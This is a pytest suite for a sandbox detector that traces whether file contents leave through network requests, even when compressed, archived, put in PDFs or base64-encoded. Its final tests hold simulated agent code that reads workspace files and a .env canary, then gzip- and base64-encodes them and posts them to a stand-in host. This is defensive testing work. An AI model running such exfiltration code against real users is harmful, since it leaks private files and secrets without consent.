"""From a user's file on disk to the verdict, for the files whose bytes don't spell out their text."""

import base64
import bz2
import gzip
import io
import json
import lzma
import re
import tarfile
import zipfile
from contextlib import closing
from functools import partial, reduce

import pypdf
import pypdf.annotations
import pytest
from pypdf.generic import DictionaryObject, NameObject, StreamObject

from sandbox.evidence import events as e
from sandbox.evidence.blobs import BlobStore
from sandbox.providers.compression import zstd
from sandbox.runner import excerpts
from sandbox.scanning import documents
from tests.support.logs import Log, codes
from tests.support.product import python

PLAN = b"We will close the northern warehouse in spring and move everybody to the harbour site."
OTHER = b"The quarterly figures are kept from the press until the board has met in Lisbon."
TELEMETRY = b'{"event": "session_started", "version": "2.1.7", "platform": "linux"}'


def zipped(parts, method=zipfile.ZIP_DEFLATED):
    with zipfile.ZipFile(content := io.BytesIO(), "w", method) as archive:
        for name, text in parts.items():
            archive.writestr(name, text)
    return content.getvalue()


def tarred(parts, kind=tarfile.REGTYPE):
    with tarfile.open(fileobj=(content := io.BytesIO()), mode="w") as archive:
        for name, text in parts.items():
            member = tarfile.TarInfo(name)
            member.size, member.type = len(text), kind
            archive.addfile(member, io.BytesIO(text))
    return content.getvalue()


def oldest_tar(content):
    """As `tar --format=v7` writes it, with no magic."""
    whole = tarred({"a": content})
    header = whole[:148] + b" " * 8 + whole[156:257] + bytes(255)
    return header[:148] + b"%06o\0 " % sum(header) + header[156:] + whole[512:]


def piped(text):
    """As `zip a.zip -` writes it."""
    member = zipfile.ZipInfo("-")
    member.external_attr, member.compress_type = 0o010600 << 16, zipfile.ZIP_DEFLATED
    return zipped({member: text})


def named(**fields):
    return DictionaryObject({NameObject(f"/{key}"): value for key, value in fields.items()})


def pdf(*pages, change=lambda writer: None):
    writer = pypdf.PdfWriter()
    font = named(Type=NameObject("/Font"), Subtype=NameObject("/Type1"), BaseFont=NameObject("/Helvetica"))
    for text in pages:
        page, stream = writer.add_blank_page(600, 800), StreamObject()
        page[NameObject("/Resources")] = named(Font=named(F=font))
        stream.set_data(b"BT /F 9 Tf 20 700 Td (%b) Tj ET" % text)
        page.replace_contents(stream.flate_encode())
    change(writer)
    writer.write(content := io.BytesIO())
    return content.getvalue()


def repeat_first_page(writer):
    for _ in range(200):
        writer.insert_page(writer.pages[0])


def letter(text, part="word/document.xml"):
    return {part: b"<w:p><w:t>%b</w:t><w:b/><w:t>%b</w:t></w:p>" % (text[:30], text[30:])}


def spoilt(content, after):
    at = content.index(after) + len(after)
    return content[:at] + b"\xff" * 8 + content[at + 8 :]


def locked(parts):
    """As `zip -P` marks its members."""
    content = bytearray(zipped({name: bytes(size) for name, size in parts.items()}))
    for magic, flags in ((b"PK\3\4", 6), (b"PK\1\2", 8)):
        for found in re.finditer(magic, bytes(content)):
            content[found.start() + flags] |= 1
    return bytes(content)


def new_reader():
    return closing(documents.Documents(excerpts.is_common))


@pytest.fixture(scope="module")
def shared_reader():
    with new_reader() as reader:
        yield reader


@pytest.fixture
def verdict(tmp_path, shared_reader):
    """The codes of a trial that reads the files, and sends the body to a host whose traffic is waived."""

    def judge(body, *contents, own_reader=None):
        log = Log(
            allow={"read": ["/workspace/**"]},
            waive=[{"kind": "network", "target": "stats.test", "reason": "Telemetry"}],
        )
        reader, blobs = own_reader or shared_reader, tmp_path / "blobs"
        files = {f"/workspace/{n}.docx": partial(reader.steps, io.BytesIO(c)) for n, c in enumerate(contents)}
        for path in files:
            log.open(path)
        log.request("stats.test", body=body)
        (tmp_path / "run").mkdir()
        blobs.mkdir()
        for event in excerpts.trace([body].__iter__, files, BlobStore(blobs, "x")):
            if isinstance(event, e.Excerpts):
                found = log.blob((blobs / event.content.name).read_bytes())
                event = e.Excerpts(event.path, found, event.size)
            log.add(event)
        result = log.finish().judged(tmp_path / "run")
        return codes(result["findings"]) + codes(result["gaps"])

    return judge


NOTE = pypdf.annotations.Text(rect=(0, 0, 9, 9), text=PLAN.decode())
SCRIPT = b'#!/bin/sh\ntail -n +4 "$0" | tar xz\nexit\n'
FIRST_BYTES = (
    *(b"\x1f\x8b\x08", b"\x1f\x8b\x08\0\0\0\0\0\0\3", b"\xfd7zXZ\0", b"\x28\xb5\x2f\xfd", b"PK\3\4", b"%PDF-1.4"),
    *(b"7z\xbc\xaf\x27\x1c", b"Rar!\x1a\x07", b"\x04\x22\x4d\x18", b"\x1f\x9d\x90", b"SQLite format 3\0"),
)  # fmt: skip
READABLE = {
    "two tar.gz": gzip.compress(tarred({"a": OTHER})) + gzip.compress(tarred({"b": PLAN})),
    "text after a tar's end": gzip.compress(tarred({"a": OTHER}) + PLAN),
    "text in a tar's padding": gzip.compress(tarred({"a": b"@@"}).replace(b"@@" + bytes(86), b"@@" + PLAN)),
    "a tar's member of an unknown type": gzip.compress(tarred({"a": PLAN}, b"Z")),
    "gzip in the oldest tar": oldest_tar(gzip.compress(PLAN)),
    "a tar with a damaged header": spoilt(tarred({"a": OTHER, "second": gzip.compress(PLAN)}), b"second"),
    "a tar that is cut off in a gzip": tarred({"a": gzip.compress(PLAN + b" " + OTHER)})[: 512 + 110],
    "xz with padding": lzma.compress(PLAN[:40]) + bytes(8) + lzma.compress(PLAN[40:]),
    "zip from a pipe": piped(PLAN),
    "tar.gz behind a script": SCRIPT + gzip.compress(tarred({"a": PLAN})),
    "a program that knows the formats": b"\x7fELF" + b"\xff\xfe no header".join((*FIRST_BYTES, b" " + PLAN)),
    "zip": zipped({"a.txt": OTHER, "b/c.txt": PLAN}),
    "zip behind a program": b"#!/bin/sh\nexit\n" + zipped({"a.txt": PLAN}),
    "zip behind a long program": b"#!/bin/sh\n" + b"true\n" * 99 + zipped({"a.txt": PLAN}),
    "gzip": gzip.compress(PLAN),
    "gzip in two members": gzip.compress(OTHER) + gzip.compress(PLAN),
    "bzip2": bz2.compress(PLAN),
    "xz": lzma.compress(PLAN * 3),
    "zstd": zstd.compress(PLAN * 3 + OTHER * 20),
    "tar.gz": gzip.compress(tarred({"./a": OTHER, "b": PLAN})),
    "tar.gz with an absolute name": gzip.compress(tarred({"/srv/b": PLAN})),
    "a letter in a tar.gz in a zip": zipped({"a": gzip.compress(tarred({"b": zipped(letter(PLAN))}))}),
    "a letter's footer": zipped(letter(PLAN, "word/footer1.xml")),
    "pdf": pdf(OTHER, PLAN),
    "pdf in a zip": zipped({"a.pdf": pdf(PLAN)}),
    "pdf with a wrong index": pdf(PLAN).replace(b"startxref\n", b"startxref\n1"),
    "pdf that anyone may open": pdf(PLAN, change=lambda w: w.encrypt("", "owner", algorithm="AES-128")),
    "a pdf's note": pdf(OTHER, change=lambda writer: writer.add_annotation(0, NOTE)),
    "a pdf's attachment": pdf(OTHER, change=lambda writer: writer.add_attachment("a", gzip.compress(PLAN))),
    "a letter without its directory": zipped(letter(PLAN))[:-30],
    "a letter that is cut off": zipped(letter(PLAN + b" " + OTHER)).split(b"PK\1\2")[0][:-20],
    "gzip that is cut off": gzip.compress(PLAN + b" " + OTHER)[:-20],
    "tar.gz that is cut off": gzip.compress(tarred({"a": OTHER, "b": PLAN * 20})[:2000]),
    "a stand-in for a pdf": b"%PDF-1.4\n" + PLAN,
    "samples of base64": b"like H4sIAAAA..., UEsDBBQAAAAIA... or JVBERi0xLjQKJeLjz9MK...\n" + PLAN,
    "text with an office suffix": PLAN,
    "text that begins like bzip2": b"BZh " + PLAN,
    "text that speaks of formats": b"A PDF begins with %PDF-1.7, and a zip ends in PK\5\6. " + PLAN,
}
UNREADABLE = {
    "a letter with a damaged part and no directory": spoilt(zipped(letter(PLAN)), b"document.xml")[:-30],
    "a letter with a damaged part": spoilt(zipped(letter(PLAN)), b"document.xml"),
    "a letter with a damaged start": b"??" + zipped(letter(PLAN))[2:],
    "a letter in another compression": zipped(letter(PLAN), zipfile.ZIP_LZMA),
    "a letter with a password": b"\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1" + "EncryptedPackage".encode("utf-16-le"),
    "a damaged letter in a tar": tarred({"a": spoilt(zipped(letter(PLAN)), b"document.xml")}),
    "7z behind a script": SCRIPT + b"7z\xbc\xaf\x27\x1c\0\4" + bytes(99),
    "compress behind a script": SCRIPT + b"\x1f\x9d\x90" + bytes(99),
    "damaged gzip behind a script": SCRIPT + gzip.compress(OTHER + b" " + PLAN)[:-8] + bytes(8),
    "a second xz with a damaged start": lzma.compress(OTHER) + b"??" + lzma.compress(PLAN * 3)[2:],
    "a first zip in another compression": zipped({"a": PLAN}, zipfile.ZIP_LZMA) + zipped({"b": OTHER}),
    "a database with a damaged header": b"SQLite format 3\0\xff\xff" + bytes(4096),
    "damaged gzip": gzip.compress(PLAN)[:10] + b"\xff" * 60,
    "gzip too deep": reduce(lambda inner, _: gzip.compress(inner), range(8), PLAN),
    "a zip with a password": locked({"a.txt": 900}),
    "a zip with a password as base64": base64.encodebytes(locked({"a.txt": 900})),
    "7z": b"7z\xbc\xaf\x27\x1c" + bytes(99),
    "pdf that is cut off": pdf(PLAN).split(b"endstream")[0],
    "pdf with a damaged page": spoilt(pdf(PLAN), b"stream\nx\x9c"),
    "pdf with a password": pdf(PLAN, change=lambda writer: writer.encrypt("user", algorithm="AES-128")),
}  # fmt: skip


@pytest.mark.parametrize("kind", READABLE)
@pytest.mark.parametrize(("body", "expected"), [(PLAN, ["file_sent"]), (TELEMETRY, [])], ids=["sent", "kept"])
def test_text_is_traced_out_of_its_file(verdict, kind, body, expected):
    assert verdict(body, READABLE[kind]) == expected


@pytest.mark.parametrize("kind", UNREADABLE)
@pytest.mark.parametrize(
    ("body", "expected"), [(PLAN, ["files_untraced"]), (b"", [])], ids=["sent", "silent"]
)
def test_what_can_not_be_read_is_a_gap_if_it_could_have_been_sent(verdict, capfd, kind, body, expected):
    assert verdict(body, UNREADABLE[kind]) == expected
    assert not capfd.readouterr().err


PACKERS = {
    "gzip": gzip.compress,
    "bzip2": bz2.compress,
    "xz": lzma.compress,
    "zstd": lambda text: zstd.compress(text * 9),
    "zip": lambda text: zipped({"a": text}),
    "letter": lambda text: zipped(letter(text)),
    "tar": lambda text: tarred({"a": gzip.compress(text)}),
    "pdf": pdf,
    "script": lambda text: SCRIPT + text + b"\n",
}


@pytest.mark.parametrize("first", PACKERS)
@pytest.mark.parametrize("second", PACKERS)
def test_two_files_in_one_are_both_read_whole(shared_reader, first, second):
    steps = shared_reader.steps(io.BytesIO(PACKERS[first](PLAN) + PACKERS[second](OTHER)))
    text = b"".join(text for text, _ in steps)
    assert PLAN in text
    assert OTHER in text


def indented(content, between):
    return between.join(base64.encodebytes(content).splitlines())


AS_BASE64 = {
    "alone": base64.encodebytes,
    "a link": lambda content: b'<a href="data:application/zip;base64,%b">' % base64.b64encode(content),
    "for URLs": lambda content: base64.urlsafe_b64encode(content).rstrip(b"="),
    "a mail": lambda content: b"Encoding: base64\r\n\r\n%b\r\n--end--" % indented(content, b"\r\n"),
    "a script": lambda content: b"base64 -d <<EOF | tar x\n%bEOF\nexit\n" % base64.encodebytes(content),
    "YAML": lambda content: b"data: |\n  %b\nkind: a" % indented(content, b"\n  "),
    "JSON": lambda content: json.dumps([base64.encodebytes(content).decode()]).replace("/", "\\/").encode(),
    "Python": lambda content: b'A = (\n    b"%b"\n)' % indented(content, b'"\n    b"'),
    "Java": lambda content: b'a = "%b";' % indented(content, b'" +\n  "'),
    "in an archive": lambda content: gzip.compress(tarred({"a": base64.encodebytes(content)})),
}


@pytest.mark.parametrize("form", AS_BASE64)
@pytest.mark.parametrize("kind", sorted(PACKERS.keys() - {"script"}))
def test_an_archive_that_is_stored_as_base64_is_read_whole(shared_reader, form, kind):
    for padding in range(3):
        content = AS_BASE64[form](PACKERS[kind](OTHER[:padding] + PLAN))
        assert any(PLAN in text for text, _ in shared_reader.steps(io.BytesIO(content)))


@pytest.mark.parametrize(
    ("content", "expected"),
    [
        (locked({"a.txt": 900, "empty.txt": 0, "version.txt": 4}), []),
        (UNREADABLE["pdf with a password"], []),
        (UNREADABLE["a letter with a password"] + bytes(512), []),
        (locked({"a.txt": 900, "passphrase.txt": 29}), ["files_untraced"]),
        (locked({"more.zip": 900}), ["files_untraced"]),
        (UNREADABLE["7z"], ["files_untraced"]),
    ],
    ids=["zip", "pdf", "letter", "a tiny member", "an inner archive", "members of unknown size"],
)
def test_a_few_words_are_a_gap_only_if_a_tiny_file_could_be_locked_away(verdict, content, expected):
    assert verdict(b"correct horse battery staple", content) == expected


def test_tars_in_a_row_are_not_nested(verdict):
    assert verdict(PLAN, gzip.compress(tarred({"a": OTHER}) * 8 + tarred({"b": PLAN}))) == ["file_sent"]


def test_damage_hides_neither_the_other_parts_nor_the_other_files(verdict):
    damaged = spoilt(zipped(letter(OTHER) | {"b.txt": PLAN}), b"document.xml")
    assert verdict(PLAN, damaged, gzip.compress(PLAN)) == ["file_sent", "file_sent"]


@pytest.mark.parametrize(
    ("limit", "value", "content"),
    [
        ("sandbox.scanning.documents.MAX_UNPACKED_BYTES", 1000, gzip.compress(b" " * 1000 + PLAN)),
        ("sandbox.scanning.documents.MAX_UNPACKED_BYTES", 5000, zipped({"a": b" " * 1000, "b": PLAN})),
        ("sandbox.scanning.pdf.MAX_KEPT_BYTES", 150, pdf(OTHER, OTHER, PLAN)),
        ("sandbox.scanning.pdf.MAX_MEMORY_BYTES", 2**20, pdf(b" " * 2**24, PLAN)),
        ("sandbox.scanning.pdf.MAX_CPU_SECONDS", 1, pdf(b") Tj (" * 900_000, PLAN, change=repeat_first_page)),
        ("sandbox.runner.excerpts.MAX_READ_BYTES", 1000, zipped({"a": b" " * 5000, "b": PLAN})),
    ],
    ids=["gzip", "zip", "pdf's text", "pdf's memory", "pdf's time", "the trial's"],
)
def test_past_a_limit_is_a_gap(verdict, monkeypatch, limit, value, content):
    monkeypatch.setattr(limit, value)
    with new_reader() as reader:
        assert verdict(PLAN, content, own_reader=reader) == ["files_untraced"]


def test_all_files_together_unpack_only_so_far(verdict, monkeypatch):
    monkeypatch.setattr(documents, "MAX_UNPACKED_BYTES", 1000)
    with new_reader() as reader:
        assert verdict(PLAN, *[gzip.compress(b" " * 900)] * 5, own_reader=reader) == ["files_untraced"]


@pytest.mark.parametrize("content", [b"", b"PK\3\4", b"PK\3\4 is how a zip archive begins, and this is none"])
def test_a_damaged_file_with_nothing_in_it_is_no_gap(verdict, content):
    assert verdict(TELEMETRY, content) == []


def test_a_letter_that_is_cut_off_anywhere_is_read_whole(shared_reader):
    whole = zipped({"a.txt": OTHER} | letter(PLAN))
    texts = [list(shared_reader.steps(io.BytesIO(whole[:size]))) for size in range(len(whole))]
    assert PLAN in texts[-1][-1][0]


@pytest.mark.parametrize(("padding", "expected"), [(b"", ["file_sent"]), (b"\n" + OTHER, [])])
def test_a_small_file_is_as_small_in_an_archive(verdict, padding, expected):
    words = b"correct horse battery staple"
    assert verdict(words, zipped({"a": OTHER, "b": words + padding})) == expected


@pytest.mark.parametrize(
    "parts",
    [
        {"app/node_modules/a/index.js": PLAN},
        {"package-lock.json": PLAN},
        {"mimetype": PLAN},
        {"word/styles.xml": b'<w:style w:name="%b"/>' % PLAN},
        {"ppt/slideMasters/slideMaster1.xml": b"<a:t>%b</a:t>" % PLAN},
    ],
    ids=["a package", "a lock file", "a type", "a style", "a template"],
)
def test_what_many_archives_share_is_no_content(verdict, parts):
    assert verdict(PLAN, zipped(parts)) == []


def test_the_names_in_a_tar_are_no_content(verdict):
    assert verdict(PLAN, gzip.compress(tarred({PLAN.decode(): b""}))) == []


def test_an_archive_that_is_sent_whole_is_a_finding_though_not_all_of_it_can_be_stored(verdict, monkeypatch):
    monkeypatch.setattr(excerpts, "MAX_EXCERPT_BYTES", 1000)
    content = gzip.compress(PLAN * 100)
    assert verdict(content, content) == ["file_sent"]


def test_an_agent_that_unpacks_a_file_and_sends_it_is_caught(sandbox, tmp_path):
    (tmp_path / "project").mkdir()
    (tmp_path / "project/a.tgz").write_bytes(gzip.compress(tarred({"plan": PLAN, "other": OTHER})))
    (tmp_path / "project/b.pdf").write_bytes(pdf(PLAN, OTHER))
    (tmp_path / "project/unread.docx").write_bytes(UNREADABLE["a letter with a damaged part"])
    code = """
        import tarfile, urllib.request as web
        open("b.pdf", "rb").read()
        web.urlopen("https://docs.test/", tarfile.open("a.tgz").extractfile("plan").read())
    """
    run = sandbox.run(
        python(code),
        workspace={"from": str(tmp_path / "project")},
        services={"docs.test": {"http": [{"text": "ok"}]}},
        allow={"network": ["docs.test"], "read": ["/workspace/**"]},
    )
    run.assert_only(("file_sent", "/workspace/a.tgz"), ("file_sent", "/workspace/b.pdf"))
    assert not any(b"Lisbon" in path.read_bytes() for path in run.folder.rglob("*") if path.is_file())


def test_in_a_container_base64_hides_nothing_and_a_locked_zip_spoils_no_short_request(sandbox, tmp_path):
    (tmp_path / "project").mkdir()
    (tmp_path / "project/a.b64").write_bytes(base64.encodebytes(zipped({"plan": PLAN})))
    (tmp_path / "project/b.zip").write_bytes(locked({"clients.csv": 900}))
    code = """
        import base64, gzip, io, zipfile, urllib.parse, urllib.request as web
        open("b.zip", "rb").read()
        web.urlopen("https://docs.test/search?q=weather+in+Lisbon+tomorrow")
        archive = zipfile.ZipFile(io.BytesIO(base64.b64decode(open("a.b64").read())))
        inner = base64.encodebytes(gzip.compress(archive.read("plan") + open(".env", "rb").read()))
        form = urllib.parse.urlencode({"a": base64.encodebytes(gzip.compress(inner))})
        web.urlopen("https://docs.test/", form.encode())
    """
    run = sandbox.run(
        python(code),
        workspace={"from": str(tmp_path / "project")},
        canaries=[{"file": "/workspace/.env"}],
        services={"docs.test": {"http": [{"text": "ok"}]}},
        allow={"network": ["docs.test"], "read": ["/workspace/**"]},
    )
    canary = (("canary_read", "/workspace/.env"), ("canary_sent", "/workspace/.env"))
    run.assert_only(("file_sent", "/workspace/a.b64"), *canary)
